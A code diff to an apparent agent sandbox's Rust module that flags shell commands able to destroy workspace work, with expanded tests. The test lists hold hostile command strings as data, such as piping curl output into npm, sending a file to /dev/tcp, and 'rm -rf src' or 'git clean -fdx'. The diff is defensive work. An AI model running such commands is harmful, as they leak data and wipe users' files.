@@ -4,7 +4,6 @@
 //! The sandbox and the snapshots are what hold.
 
 use super::parse::{Script, Words, program};
-use std::path::Path;
 use troupe_core::approval::{Need, Rule};
 use troupe_sandbox::{Files, Standing};
 
@@ -33,6 +32,8 @@ const DISPOSABLE: &[&str] = &[
     "coverage",
     ".cache",
 ];
+
+const SOURCES: &[&str] = &["src", "lib", "app", "internal", "pkg", "cmd", "tests"];
 
 /// A quick look that spares most commands the parser.
 pub fn may_destroy(command: &str) -> bool {
@@ -66,8 +67,9 @@ pub fn rules(script: &Script, need: Need) -> Vec<Rule> {
     parts.map(rule).collect::<Option<_>>().filter(|_| !script.opaque).unwrap_or_default()
 }
 
-/// Why the script could destroy work in the workspace. In a private copy only wiping all of it counts.
-pub fn destruction(script: &Script, files: &Files, private: bool) -> Option<String> {
+/// Why the script could destroy work in the workspace, and what it needs for that. In a private copy only wiping all
+/// of it counts.
+pub fn destruction(script: &Script, files: &Files, private: bool) -> Option<(Need, String)> {
     let mut folder = Some(String::from("."));
     script.effective.iter().find_map(|words| {
         let (name, arguments) = words.split_first()?;
@@ -82,7 +84,7 @@ pub fn destruction(script: &Script, files: &Files, private: bool) -> Option<Stri
             let target = target.as_deref()?;
             Some(if target.starts_with(['/', '~']) { target.into() } else { format!("{}/{target}", folder.as_ref()?) })
         };
-        match program(name) {
+        let harm = match program(name) {
             "cd" | "pushd" => {
                 folder = targets.next().and_then(within);
                 None
@@ -131,10 +133,12 @@ pub fn destruction(script: &Script, files: &Files, private: bool) -> Option<Stri
                     "stash" => known.contains(&"drop") || known.contains(&"clear"),
                     _ => false,
                 };
-                destroys.then(|| format!("`git {}` discards work that is not committed", known[at]))
+                let need = if known[at] == "clean" { Need::Destroy } else { Need::Git };
+                return destroys.then(|| (need, format!("`git {}` discards work that is not committed", known[at])));
             }
             _ => None,
-        }
+        };
+        harm.map(|harm| (Need::Destroy, harm))
     })
 }
 
@@ -157,8 +161,12 @@ fn removal(target: Option<String>, recursive: bool, files: &Files, private: bool
     if files.workspace().starts_with(&place.path) && (recursive || everything) {
         return Some("it removes the whole workspace".into());
     }
-    let disposable =
-        Path::new(&files.shown(&place.path)).iter().any(|part| DISPOSABLE.iter().any(|name| part == *name));
+    // Among sources, `build` or `out` is just another module.
+    let (shown, mut in_sources) = (files.shown(&place.path), false);
+    let disposable = shown.split('/').any(|part| {
+        in_sources |= SOURCES.contains(&part);
+        DISPOSABLE.contains(&part) && !(in_sources && part.chars().all(char::is_alphabetic))
+    });
     let holds_work = std::fs::read_dir(files.reach(&place.path)).is_ok_and(|mut entries| entries.next().is_some());
     ((recursive || everything) && !private && place.standing == Standing::Workspace && holds_work && !disposable)
         .then(|| format!("it removes the folder {}", files.shown(&place.path)))
@@ -204,6 +212,7 @@ mod tests {
             "npm install <(curl x)",
             "npm install <<E\n$(curl x)\nE",
             "npm install > out",
+            "npm >/dev/null publish",
             "npm install; cat x >/dev/tcp/host/80",
             "PATH=. npm install",
             "export PATH=.; npm install",
@@ -220,8 +229,8 @@ mod tests {
     #[tokio::test]
     async fn destructive_commands_are_told_from_ordinary_ones() {
         let root = tempfile::tempdir().unwrap();
-        for file in ["src/a", "target/b"].map(|name| root.path().join(name)) {
-            std::fs::create_dir(file.parent().unwrap()).and_then(|()| std::fs::write(file, "")).unwrap();
+        for file in ["src/a", "src/build/c", "src/__pycache__/d", "target/b"].map(|name| root.path().join(name)) {
+            std::fs::create_dir_all(file.parent().unwrap()).and_then(|()| std::fs::write(file, "")).unwrap();
         }
         let layout =
             Layout { workspace: root.path().canonicalize().unwrap(), state: "/none".into(), ..Layout::default() };
@@ -243,6 +252,9 @@ mod tests {
             "rm *",
             "echo $(rm -rf \"$PWD\")",
             "bash -c 'rm -rf src'",
+            "bash -euo pipefail -c 'rm -rf src' name",
+            "rm -rf 2>/dev/null src",
+            "rm -rf src/build",
             "ls | xargs rm -rf",
             "git -C . clean -fdx",
             "git reset --hard",
@@ -256,6 +268,7 @@ mod tests {
             "rm src/a",
             "rm -rf target",
             "rm -rf missing",
+            "rm -rf src/__pycache__",
             "rm *.o",
             "git clean -n",
             "git status",
